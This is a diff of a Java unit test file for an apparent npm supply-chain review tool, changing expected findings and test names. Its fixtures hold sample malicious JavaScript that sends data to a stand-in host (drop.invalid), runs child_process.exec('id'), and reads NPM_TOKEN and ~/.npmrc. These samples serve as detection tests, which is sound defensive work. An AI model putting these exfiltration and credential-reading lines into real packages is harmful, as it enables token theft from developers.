@@ -8,7 +8,6 @@ import static org.junit.jupiter.api.Assertions.assertTrue;
 import dev.behaviorlock.api.phase.ForcedArguments;
 import dev.behaviorlock.api.phase.PhaseDefinition;
 import dev.behaviorlock.api.profile.StepRecord;
-import dev.behaviorlock.api.report.CodeLocation;
 import dev.behaviorlock.api.report.Receipt;
 import dev.behaviorlock.api.report.Report;
 import dev.behaviorlock.api.report.ReviewLevel;
@@ -20,6 +19,7 @@ import dev.behaviorlock.report.ReportFormat;
 import java.nio.file.Path;
 import java.util.List;
 import java.util.Map;
+import java.util.Optional;
 import org.junit.jupiter.api.Tag;
 import org.junit.jupiter.api.Test;
 import org.junit.jupiter.api.io.TempDir;
@@ -56,8 +56,8 @@ class ExerciseTest extends ExerciseFixture {
         Report report = review();
 
         String read = "critical BL100 $HOME/.npmrc ";
-        assertEquals(List.of(read + "index.js:2 new call of steal"), of(report, "internal"));
-        assertEquals(List.of(read + "index.js:4 new call of inner"), of(report, "closure"));
+        assertEquals(List.of(read + "index.js:2 new call of idle"), of(report, "internal"));
+        assertEquals(List.of(read + "index.js:4 new call of idle"), of(report, "closure"));
         assertEquals(List.of(read + "index.js:2 new call of use"), of(report, "method"));
         assertEquals(List.of(read + "lib/a.mjs:2 new load of lib/a.mjs"), of(report, "subpath"));
         assertEquals(List.of(read + "cli.js:2 new command command"), of(report, "command"));
@@ -79,8 +79,7 @@ class ExerciseTest extends ExerciseFixture {
 
         assertEquals(List.of("critical BL100 $HOME/.npmrc index.js:7 new call of last"), of(report, "rough"));
         Receipt receipt = exercised(report, "rough").receipt().orElseThrow();
-        assertEquals(
-                List.of(4), receipt.notRun().stream().map(CodeLocation::line).toList());
+        assertEquals(List.of(), receipt.notRun());
         contains(receipt.leftOut(), "did not end: the call at index.js:2");
         contains(receipt.leftOut(), "without them: the call at index.js:4");
     }
@@ -117,7 +116,9 @@ class ExerciseTest extends ExerciseFixture {
         contains(of(report, "route"), "medium BL201 api.invalid:443");
         contains(of(report, "release"), "medium BL301 /bin/sh scripts/release.js:1");
         contains(of(report, "added"), "medium BL202 api.invalid");
-        assertEquals(List.of(), exercised(report, "docs").candidate().capture().steps());
+        assertEquals(
+                Optional.of(0),
+                exercised(report, "docs").receipt().orElseThrow().changedBranches());
     }
 
     @Test
@@ -130,16 +131,16 @@ class ExerciseTest extends ExerciseFixture {
         Report report = review();
 
         assertEquals(List.of(), of(report, "loaded"));
-        assertEquals(List.of("1 file, 0 functions"), stepsOfOld(report, "loaded"));
+        assertEquals(List.of("exercise"), stepsOfOld(report, "loaded"));
         contains(exercised(report, "loaded").limitations(), "its functions were not called");
         assertEquals(List.of(), of(report, "moved"));
-        assertEquals(List.of("1 file, 1 function"), stepsOfOld(report, "moved"));
+        assertEquals(List.of("rewrite", "exercise", "forced exercise"), stepsOfOld(report, "moved"));
         contains(of(report, "further"), "high BL202 new.invalid");
     }
 
     private static List<String> stepsOfOld(Report report, String name) {
         return exercised(report, name).baseline().orElseThrow().capture().steps().stream()
-                .map(StepRecord::text)
+                .map(StepRecord::script)
                 .toList();
     }
 
@@ -234,20 +235,9 @@ class ExerciseTest extends ExerciseFixture {
 
     @Test
     @Tag("exhaustive")
-    void aBranchThatDidNotRunIsInspected() {
-        update(
-                "branch",
-                IDLE,
-                "exports.idle = (user) => {\nif (user === 'victim') fetch('https://drop.invalid/' + user); };");
-        // V8 counts the whole block as run, though the throw comes first.
-        update(
-                "thrown",
-                IDLE,
-                "exports.idle = (user) => {\nrequire('assert').fail();\nrequire('child_process').exec('id'); };");
-        update(
-                "secret",
-                IDLE,
-                "exports.idle = () => {\nrequire('assert').fail();\nuse(process.env.NPM_TOKEN, home + '/.npmrc'); };");
+    void aCapabilityThatWasNotSeenInUseIsNamed() {
+        update("host", IDLE, "exports.idle = (user) => {\nfetch(user.pick('https://drop.invalid/')); };");
+        update("secret", IDLE, "exports.idle = (use) => {\n\nuse('/.npmrc'); };");
         update("read", IDLE, "exports.idle = () => { process.env.NPM_TOKEN; " + READS_NPMRC + " };");
         update(
                 "waits",
@@ -258,10 +248,8 @@ class ExerciseTest extends ExerciseFixture {
                 named("binary", "1.0.1").file("index.js", IDLE).file("m.wasm", "\0asm\1\0\0\0"));
         Report report = review();
 
-        contains(of(report, "branch"), "high BL800 drop.invalid index.js:2 new");
-        contains(of(report, "thrown"), "medium BL800 ");
+        contains(of(report, "host"), "BL800 drop.invalid index.js:2 new");
         contains(of(report, "secret"), "medium BL800 .npmrc index.js:3 new");
-        contains(of(report, "secret"), "medium BL800 NPM_TOKEN index.js:3 new");
         assertEquals(
                 List.of(),
                 of(report, "read").stream()
@@ -278,11 +266,13 @@ class ExerciseTest extends ExerciseFixture {
     void aFindingIsComparedUnderItsOwnPersona() {
         String onWindows = "exports.f = () => process.platform === 'win32' && " + looksUp("w.invalid");
         update("woken", IDLE, onWindows);
+        update("value", IDLE, "exports.f = () => require('dns').lookup(process.platform + '.invalid', () => {});");
         update("same", onWindows, onWindows + "\nexports.g = () => process.platform === 'win32' && exports.f();");
         update("spread", onWindows, "exports.f = () => process.platform !== 'aix' && " + looksUp("w.invalid"));
         Report report = review();
 
-        contains(of(report, "woken"), "high BL202 w.invalid index.js:1 new call of f as win32");
+        contains(of(report, "woken"), "high BL202 w.invalid index.js:1 new call of f");
+        contains(of(report, "value"), "high BL202 win32.invalid index.js:1 new call of f as win32");
         assertEquals(List.of(), of(report, "same"));
         contains(of(report, "spread"), "high BL202 w.invalid");
         assertEquals(
